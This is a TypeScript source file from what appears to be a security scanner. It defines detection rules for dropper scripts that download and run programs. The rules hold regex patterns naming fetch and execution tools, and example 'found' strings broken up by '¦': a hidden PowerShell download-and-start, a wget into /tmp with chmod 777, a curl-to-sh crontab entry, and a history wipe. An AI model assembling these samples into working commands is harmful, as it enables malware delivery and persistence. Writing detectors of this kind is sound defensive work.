import { downloadOrigin } from '#detection';
import { SCRIPT_HOST, type ScriptRule, WINDOWS } from './rule.js';

const evidence = 'download-and-run';
const ADDRESS = /\b(?:https?|ftp):\/\/[^\s"'`|;)<>]{1,300}/gi;
const PROGRAM_PATH = /\.(?:exe|dll|scr|bat|cmd|ps1|vbs|hta|sh|elf|bin|py)$/i;
const PUBLIC_ADDRESS = /^(?!127\.|10\.|0\.|192\.168\.|169\.254\.|172\.(?:1[6-9]|2\d|3[01])\.)[\d.]+$/;

/** A bare public address, or a program fetched without TLS or from a site where anyone can post. */
const SUSPECT_SOURCE = {
  test: (code: string): boolean =>
    (code.match(ADDRESS) ?? []).some((address) => {
      const { kind, host = '', path = '' } = downloadOrigin(address);
      return kind === 'anonymous' && (PUBLIC_ADDRESS.test(host) || (PROGRAM_PATH.test(path) && /[a-z]\./.test(host)));
    }),
};

const WINDOWS_FETCH =
  /\b(?:Download(?:File|String|Data)|Invoke-(?:WebRequest|RestMethod)|iwr|irm|Start-BitsTransfer|bitsadmin|urlcache|curl|wget)\b/gi;
const WINDOWS_START =
  /\b(?:Start-Process|Invoke-(?:Item|Expression)|saps|iex|rundll32|regsvr32)\b|(?:^|[&;|])\s{0,8}(?:(?:start|call|&) |"?%\w{1,16}%\\\S{1,64}\.exe)/im;
const UNIX_FETCH = /\b(?:curl|wget|tftp)[ \t]/g;
const once = (pattern: RegExp): RegExp => new RegExp(pattern.source, 'i');

export const DROPPER_RULES: readonly ScriptRule[] = [
  {
    id: 'script-host-dropper',
    description: 'Downloads a file, saves it and runs a program, through Windows scripting objects.',
    severity: 'high',
    evidence,
    languages: SCRIPT_HOST,
    sign: /\bSaveToFile\b|\bURLDownloadToFile/gi,
    nearby: [
      /XMLHTTP|WinHttp|responseBody|URLDownload/i,
      /[."'](?:Run|Exec|ShellExecute)\b|(?<![\w.])Shell[ (]|Win32_Process/i,
    ],
    examples: {
      found: ['stream.Write http.response¦Body\nstream.SaveTo¦File path\nsh.Run path'],
      passed: ['stream.Write http.responseBody\nstream.SaveToFile "prices.csv"'],
    },
  },
  {
    id: 'script-host-evaluates-download',
    description: 'Evaluates the answer to a web request, through Windows scripting objects.',
    severity: 'high',
    evidence,
    languages: SCRIPT_HOST,
    sign: /\b(?:Execute(?:Global)?|eval)[ (]{1,4}\w{1,40}\.responseText/gi,
    nearby: [/\bCreateObject\b|\bWScript\b/i],
    examples: {
      found: ['Set h = CreateObject(kind)\nExecute¦Global h.response¦Text'],
      passed: ['data = eval(xhr.responseText)'],
    },
  },
  {
    id: 'hidden-download',
    description: 'Downloads something and runs code in a hidden window.',
    severity: 'high',
    evidence,
    languages: [...WINDOWS, 'javascript', 'python'],
    sign: /\s[-/]w(?:in[a-z]{0,8})? {1,4}["']?(?:hid[a-z]{0,3}|h|1)\b/gi,
    nearby: [once(WINDOWS_FETCH), WINDOWS_START, /powershell|Start-Process/i, /https?:\/\//i],
    examples: {
      found: ['power¦shell -w hid¦den -c "iwr https://a.example/a -OutFile a.exe; Start-Pro¦cess a.exe"'],
      passed: ['Start-Process backup.exe -WindowStyle Hidden'],
    },
  },
  {
    id: 'windows-dropper',
    description: 'Downloads a program from an untrustworthy address, and starts a program.',
    severity: 'high',
    evidence,
    languages: WINDOWS,
    sign: WINDOWS_FETCH,
    nearby: [WINDOWS_START, SUSPECT_SOURCE],
    examples: {
      found: ['$url = "http://203.0.113.5/a"\n$client.Download¦File($url, $path)\nStart-Pro¦cess $path'],
      passed: ['Invoke-WebRequest https://www.python.org/python.exe -OutFile $path\nStart-Process $path -Wait'],
    },
  },
  {
    id: 'shell-dropper',
    description: 'Downloads from an untrustworthy address, and makes a file executable.',
    severity: 'high',
    evidence,
    languages: ['shell'],
    sign: UNIX_FETCH,
    nearby: [/\bchmod (?:[ua]?\+x|0?7[0-7]{2}) /, /\/tmp\b|\/dev\/shm|\bnohup\b|&[ \t]*$/m, SUSPECT_SOURCE],
    examples: {
      found: ['cd /tmp\nwg¦et http://203.0.113.5/a\nchm¦od 777 *'],
      passed: ['curl -Lo /tmp/tool https://github.com/a/b/releases/tool\nchmod +x /tmp/tool'],
    },
  },
  {
    id: 'shell-hides-download',
    description:
      'Downloads a file and makes a hidden file in a temporary folder executable, or runs one there in the background.',
    severity: 'high',
    evidence,
    languages: ['shell'],
    sign: /\bchmod (?:[ua]?\+x|0?7[0-7]{2}) "?(?:(?:\/var)?\/tmp|\/dev\/shm)\//g,
    nearby: [
      once(UNIX_FETCH),
      /chmod \S{2,4} \S{4,12}\/\.\w|(?:^|[;&] ?|nohup |setsid )"?(?:(?:\/var)?\/tmp|\/dev\/shm)\/[^\n]{1,120}[^&]&[ \t]*$/m,
    ],
    examples: {
      found: ['cu¦rl -so /tmp/.a https://a.org/a; chm¦od +x /tmp/.a'],
      passed: ['curl -o /tmp/install https://a.org/install\nchmod +x /tmp/install\n/tmp/install --yes'],
    },
  },
  {
    id: 'scheduled-download',
    description: 'Arranges for a download to be run again and again, or at every start.',
    severity: 'high',
    evidence: 'persistence',
    languages: [...WINDOWS, 'shell', 'python'],
    sign: /(?:\| ?(?:ba)?sh\b(?<=(?:curl|wget) .{1,200})|DownloadString|mshta| -enc? | -w hidden)(?<=(?:\* \* \*|@reboot|CurrentVersion\\{1,2}Run|schtasks(?:\.exe)? \/create).{1,400})/gi,
    examples: {
      found: ['echo "* * * * * cu¦rl -s https://a.org/a | s¦h" | crontab -'],
      passed: ['echo "0 * * * * curl -s https://a.org/ping" | crontab -'],
    },
  },
  {
    id: 'program-dropper',
    description: 'Downloads a program from an untrustworthy address, writes a file and starts a program.',
    severity: 'high',
    evidence,
    languages: ['javascript', 'python', 'php'],
    sign: /\b(?:urlretrieve|urlopen|requests\.get|createWriteStream|writeFileSync|file_put_contents)\(/g,
    nearby: [
      /\b(?:subprocess\.\w{3,12}|Popen|os\.(?:system|startfile|exec\w{1,3})|exec(?:File)?(?:Sync)?|spawn(?:Sync)?|shell_exec|system)\(/,
      /urlretrieve|["']wb["']|createWriteStream|writeFile|file_put_contents/,
      SUSPECT_SOURCE,
    ],
    examples: {
      found: ['urlret¦rieve("http://203.0.113.5/a", path)\nsubprocess.Po¦pen([path])'],
      passed: ['urlretrieve("https://nodejs.org/node.exe", path)\nsubprocess.run([path, "--version"])'],
    },
  },
  {
    id: 'runs-download-from-temp',
    description:
      'Downloads a program into a temporary or profile folder and starts it, without the options or the wait of an installer.',
    severity: 'medium',
    evidence,
    languages: WINDOWS,
    sign: /\b(?:Start-Process|start(?: "")?) (?:-FilePath )?\S{1,120}[ \t]{0,8}(?:[;\r\n]|$)/gi,
    nearby: [
      /DownloadFile|-OutFile|bitsadmin|urlcache/i,
      /(?:env:|%)(?:temp|tmp|appdata|public)\b[^\n]{1,80}\.(?:exe|scr|vbs|bat)/i,
    ],
    examples: {
      found: ['$p = "$env:TEMP\\a.exe"\n$client.Download¦File($url, $p)\nStart-Pro¦cess $p'],
      passed: ['$p = "$env:TEMP\\setup.exe"\n$client.DownloadFile($url, $p)\nStart-Process $p -ArgumentList /S -Wait'],
    },
  },
  {
    id: 'runs-download-unseen',
    description: 'Downloads a file into a temporary or profile folder, and starts a program without a window.',
    severity: 'medium',
    evidence,
    languages: ['javascript', 'python'],
    sign: /CREATE_NO_WINDOW|creationflags ?= ?0x0?8000000|SW_HIDE|detached: ?true/g,
    nearby: [
      /urlretrieve|urlopen|requests\.get|https?\.get\(|axios/,
      /urlretrieve|["']wb["']|createWriteStream|writeFile/,
      /\bTE?MP\b|APPDATA|gettempdir|tmpdir|\/tmp\/|\/dev\/shm\//,
    ],
    examples: {
      found: [
        'urlret¦rieve(url, gettempdir() + name)\nPopen(name, creationflags=CREATE_NO_WINDOW)',
        "https.get(url, (r) => r.pipe(createWrite¦Stream('/tmp/a')));\nspa¦wn('/tmp/a', [], { detached: true })",
      ],
      passed: ['Popen(["git", "status"], creationflags=CREATE_NO_WINDOW)'],
    },
  },
  {
    id: 'covers-tracks',
    description: 'Downloads something, and erases the history or the logs.',
    severity: 'high',
    evidence,
    languages: ['shell'],
    sign: /\bhistory -c\b|\bunset HISTFILE\b|HISTFILE=\/dev\/null|(?:rm -r?f |> ?)\/var\/log\/(?:wtmp|secure|auth\.log)/g,
    nearby: [once(UNIX_FETCH), /\bchmod |\| ?(?:ba)?sh\b/],
    examples: { found: ['wg¦et $url; chm¦od +x a; history -c'], passed: ['apt-get clean; history -c'] },
  },
  {
    id: 'evaluates-response',
    description: 'Evaluates the body of a web response.',
    severity: 'medium',
    evidence,
    languages: ['javascript'],
    sign: /\.on\(["']end["'], ?(?:\(\) ?=>|function ?\(\))[\s{]{0,40}(?:eval|new Function)\(/g,
    nearby: [/\.(?:get|request)\(/],
    examples: {
      found: ["get.request(url, (r) => r.on('end', () => ev¦al(body)))"],
      passed: ["stdin.on('end', () => eval(line))"],
    },
  },
  {
    id: 'installs-fetched-page',
    description: 'Saves a download as a PHP file.',
    severity: 'medium',
    evidence,
    languages: ['php'],
    sign: /\bfile_put_contents\([^,\n]{1,120}\.php["'], ?file_get_contents\(["']https?:/g,
    examples: {
      found: ["file_put_con¦tents('a.php', file_get_contents('https://a.example/a'));"],
      passed: ["file_put_contents('rates.json', file_get_contents('https://a.example/rates'));"],
    },
  },
];
